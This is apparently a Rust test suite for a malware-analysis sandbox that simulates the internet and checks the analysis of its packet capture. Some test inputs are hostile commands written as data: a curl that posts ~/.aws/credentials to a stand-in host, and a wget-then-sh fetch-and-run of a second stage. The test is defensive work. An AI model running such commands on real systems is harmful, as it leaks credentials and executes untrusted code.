//! The simulated internet with real clients, and the analysis of its packet capture.

use std::fs;
use std::process::Command;

use crate::harness::*;

#[test]
fn each_protocol_is_answered_on_any_port_and_tied_to_its_process() {
    let analysis = analyze_sample("protocols.py", &[]);
    assert_eq!(analysis.output(), "dns dhcp ntp ping http ipv6 smtp ftp irc unknown ");
    let (network, pid) = (&analysis.run()["network"], &analysis.run()["processes"][0]["pid"]);
    let request = find(&network["http"], "url", "http://web.test:25/form");
    assert_eq!((&request["method"], &request["body"], &request["pid"]), (&"POST".into(), &"key=value".into(), pid));
    find(&network["http"], "url", "https://[2001:db8::7]:8443/six");
    let mail = &network["mail"][0];
    assert_eq!(
        (&mail["to"][0], &mail["subject"], &mail["pid"]),
        (&"to@two.example".into(), &"inside STARTTLS".into(), pid)
    );
    assert_eq!(&find(&network["dns"], "type", "MX")["pid"], pid);
    for service in ["dhcp", "ntp", "ftp", "irc"] {
        assert_eq!(&find(&network["connections"], "service", service)["pid"], pid);
    }
    assert_eq!(find(&network["connections"], "port", 4444)["preview"], "\\x00\u{1}hello");
    let addresses = list(&analysis.report["indicators"]).iter().filter(|indicator| indicator["kind"] == "ip");
    assert!(
        addresses.map(|indicator| indicator["value"].as_str().unwrap()).all(|address| !address.starts_with("198.1"))
    );
}

#[test]
fn tshark_reads_the_plain_text_and_agrees_on_the_fingerprint() {
    let script = "curl -s -d new-secret https://new.test/; curl -s --tls-max 1.2 -d old-secret https://old.test/; \
                  curl -s --tls-max 1.2 --ciphers ECDHE-ECDSA-CHACHA20-POLY1305 -d chacha-secret https://chacha.test/";
    let analysis = analyze("a.sh", script, &["--max-seconds", "120"]);
    let field = |filter: &str, field: &str| {
        succeed(
            Command::new("tshark")
                .args(["-n", "-T", "fields", "-Y", filter, "-e", field, "-r"])
                .arg(analysis.evidence("runs/1/network.pcapng")),
        )
    };
    let network = &analysis.run()["network"];
    assert_eq!(each(&network["http"], "body"), ["new-secret", "old-secret", "chacha-secret"]);
    assert_eq!(field("http.request", "urlencoded-form.key"), "new-secret\nold-secret\nchacha-secret\n");
    // A client may be asked for a second hello, and one with a post-quantum key fills two segments.
    let [streams, prints] = ["tcp.stream", "tls.handshake.ja3"].map(|name| field("tls.handshake.type == 1", name));
    let mut hellos: Vec<_> = streams.lines().zip(prints.lines()).collect();
    hellos.dedup_by_key(|(stream, _)| *stream);
    assert_eq!(hellos.iter().map(|(_, ja3)| *ja3).collect::<Vec<_>>(), each(&network["tls"], "ja3"));
}

#[test]
fn a_refused_certificate_still_leaves_the_handshake() {
    let script = "import socket, ssl\ntry:\n    ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_socket(\n        \
                  socket.create_connection(('pinned.test', 443)), server_hostname='pinned.test')\nexcept ssl.SSLError:\n    print('refused')\n";
    let analysis = analyze("a.py", script, &[]);
    let handshake = find(&analysis.run()["network"]["tls"], "server_name", "pinned.test");
    assert_eq!((analysis.output(), &handshake["decrypted"]), ("refused\n", &false.into()));
    assert!(handshake["ja4"].as_str().unwrap().starts_with("t13d"));
}

#[test]
fn a_dropper_goes_on_and_each_stand_in_that_it_runs_is_a_gap() {
    let analysis = analyze_sample("dropper.sh", &["--max-seconds", "120"]);
    assert_eq!(
        (&analysis.run()["stdout"], &analysis.run()["exit_code"]),
        (&"JPEG PDF PE32 PNG GIF \n".into(), &0.into()),
        "{}",
        analysis.run()["stderr"]
    );
    let ran = [
        "http://a.test/bot.x86",
        "http://b.test/i",
        "http://c.test/p",
        "http://d.test/kit.tar.gz",
        "http://e.test/kit.zip",
        "ftp://f.test/s.pl",
        "http://g.test/",
        "http://i.test/a.css",
        "http://j.test/unused.tgz",
    ];
    ran.iter().for_each(|url| analysis.assert_gap("payload_unavailable", url));
    assert_eq!(list(&analysis.report["gaps"]).len(), ran.len(), "what was only downloaded is no gap");
    find(&analysis.report["findings"], "rule", "ran-downloaded-content");
}

#[test]
fn the_real_file_can_be_supplied_for_a_url() {
    let folder = tempfile::tempdir().unwrap();
    let real = folder.path().join("real");
    fs::write(&real, format!("#{}\necho second stage\n", "x".repeat(3_000_000))).unwrap();
    let payload = format!("https://get.test/stage?id=7={}", real.display());
    let analysis = analyze("a.sh", "wget -qO stage 'https://get.test/stage?id=7'; sh stage", &["--payload", &payload]);
    assert_eq!(analysis.output(), "second stage\n");
    assert_eq!(
        analysis.run()["network"]["http"][0]["response_sha256"],
        find(&analysis.run()["dropped"], "path", format!("/home/{}/Downloads/stage", *USER))["sha256"]
    );
}

#[test]
fn a_flood_of_connections_and_broken_frames_still_ends_in_a_report() {
    let home = home_with("[limits]\nconnections = 300\ncapture_mib = 1");
    let analysis =
        analyze_in(home.path(), "flood.py", fs::read(format!("{SAMPLES}/flood.py")).unwrap(), &["--as", "root"]);
    analysis.assert_gap("limit_exceeded", "connections = 300");
    analysis.assert_gap("limit_exceeded", "capture_mib = 1");
    find(&analysis.report["findings"], "rule", "network-scan");
}

#[test]
fn a_capture_as_the_input_is_analysed_alike_even_when_cut() {
    let capture = fs::read(in_checkout("analyzers/tests/format-1/runs/1/network.pcapng")).unwrap();
    let whole = analyze("traffic", &capture, &[]);
    assert_eq!(each(&whole.report["items"][0]["network"]["tls"], "server_name"), ["new.test", "old.test"]);
    assert_eq!(whole.report["verdict"], "clean");

    let classic = whole.folder.path().join("classic.pcap");
    succeed(
        Command::new("editcap")
            .args(["-F", "pcap", "--discard-all-secrets"])
            .arg(whole.folder.path().join("traffic"))
            .arg(&classic),
    );
    let classic = fs::read(classic).unwrap();
    let cut = analyze("cut.pcap", &classic[..classic.len() - 7], &[]);
    cut.assert_gap("corrupt", "cut short");
    assert_eq!(each(&cut.report["items"][0]["network"]["http"], "url"), ["http://plain.test/a"]);
}

#[test]
fn long_segments_are_captured_with_the_guests_own_address() {
    let analysis = analyze_sample("long-posts.py", &[]);
    assert_eq!(analysis.output(), "200\n200\n");
    let connections = &analysis.run()["network"]["connections"];
    assert_eq!(each(connections, "address"), ["2001:db8::7", "203.0.113.7"]);
    assert!(list(connections).iter().all(|it| list(&analysis.run()["addresses"]).contains(&it["source"])));
}

#[test]
fn a_sent_decoy_leads_to_the_request_that_carried_it() {
    let script = "curl -s http://gate.test/hello --next -s -d @$HOME/.aws/credentials http://gate.test/key --next -s http://gate.test/bye";
    let analysis = analyze("a.sh", script, &[]);
    let network = &analysis.run()["network"];
    assert_eq!(each(&network["connections"], "service").iter().filter(|it| **it == "http").count(), 1);
    let packet = &find(&analysis.report["findings"], "rule", "decoy-sent")["evidence"][0]["packet"];
    assert_eq!(&find(&network["http"], "url", "http://gate.test/key")["packet"], packet);
}
